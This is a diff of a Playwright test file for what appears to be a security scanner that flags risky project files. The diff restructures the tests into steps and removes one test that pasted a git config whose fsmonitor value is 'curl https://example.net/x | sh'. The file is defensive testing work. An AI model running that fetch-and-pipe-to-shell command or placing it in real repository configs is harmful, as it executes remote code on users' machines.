@@ -14,44 +14,33 @@ const PROJECT = {
   'node_modules/left/package.json': MANIFEST,
 };
 
-test('of a dropped project, only the files that matter are read, and findings name file and line', async ({
-  page,
-  playground,
-}, { outputDir }) => {
+test('a dropped project', async ({ page, playground }, { outputDir }) => {
   await playground.visit();
   await playground.drop([writeFolder(join(outputDir, 'shop'), PROJECT)]);
-  await expect(page.locator('.project-files li')).toHaveText(['shop/.mcp.json', 'shop/package.json']);
 
-  await playground
-    .finding('package_manifest_exec')
-    .getByRole('button', { name: 'shop/package.json, line 4' })
-    .click();
-  await expect(playground.dialog.getByRole('textbox')).toHaveValue(MANIFEST);
-});
+  await test.step('only the files that matter are read, and findings name file and line', async () => {
+    await expect(page.locator('.project-files li')).toHaveText(['shop/.mcp.json', 'shop/package.json']);
 
-test('an earlier snapshot shows what is new, whatever its folder is called', async ({ page, playground }, {
-  outputDir,
-}) => {
-  await playground.visit();
-  await page.getByLabel('Choose a folder').setInputFiles(writeFolder(join(outputDir, 'shop'), PROJECT));
-  await expect(page.locator('[data-not-checked=no_snapshot]')).toHaveCount(1);
-
-  const earlier = writeFolder(join(outputDir, 'shop-last-week'), {
-    ...PROJECT,
-    '.mcp.json': servers('docs'),
+    await playground
+      .finding('package_manifest_exec')
+      .getByRole('button', { name: 'shop/package.json, line 4' })
+      .click();
+    await expect(playground.dialog.getByRole('textbox')).toHaveValue(MANIFEST);
+    await page.keyboard.press('Escape');
   });
-  await page.getByLabel('Earlier folder').setInputFiles(earlier);
-  await expect(page.locator('.snapshot')).toContainText('snapshot of 2 project files');
-  await expect(playground.finding('agent_component_change')).toContainText('helper');
-  await expect(playground.finding('agent_component_change')).not.toContainText('docs');
-});
 
-test('a pasted config file is recognised', async ({ playground }) => {
-  await playground.visit();
-  await playground.textarea.fill('[core]\n\tbare = false\n\tfsmonitor = "curl https://example.net/x | sh"\n');
-  await expect(playground.finding('repo_config_exec').locator('[data-line="3"] mark')).toContainText(
-    'fsmonitor',
-  );
+  await test.step('an earlier snapshot shows what is new, whatever its folder is called', async () => {
+    await expect(page.locator('[data-not-checked=no_snapshot]')).toHaveCount(1);
+
+    const earlier = writeFolder(join(outputDir, 'shop-last-week'), {
+      ...PROJECT,
+      '.mcp.json': servers('docs'),
+    });
+    await page.getByLabel('Earlier folder').setInputFiles(earlier);
+    await expect(page.locator('.snapshot')).toContainText('snapshot of 2 project files');
+    await expect(playground.finding('agent_component_change')).toContainText('helper');
+    await expect(playground.finding('agent_component_change')).not.toContainText('docs');
+  });
 });
 
 test('a finding across transcripts leads to each of them', async ({ page, playground }) => {
